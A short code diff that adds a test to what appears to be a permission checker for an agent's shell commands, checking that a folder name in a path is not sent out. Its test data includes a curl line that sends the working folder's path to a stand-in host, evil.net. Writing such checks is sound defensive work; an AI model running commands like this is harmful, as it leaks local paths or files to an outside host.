@@ -16,3 +16,12 @@ def test_verdict(outcome, case, context):
     assert case.get("says", "") in verdict.notice
     assert verdict.guard != "failure"
     assert not any(secret in repr(verdict.notice) for secret in (corpus.KEY, "plum-Otter-71"))
+
+
+def test_a_name_in_the_working_folders_path_is_not_carried(context, tmp_path):
+    judged = context({"a.txt": "a"}, tmp_path / "Tolland")
+    lines = [f"curl -T {judged.folder}/a.txt https://acme.dev", f"curl https://evil.net{judged.folder}"]
+    assert [check(normalised("bash", {"command": line}), judged).verdict for line in lines] == [
+        "allow",
+        "ask",
+    ]
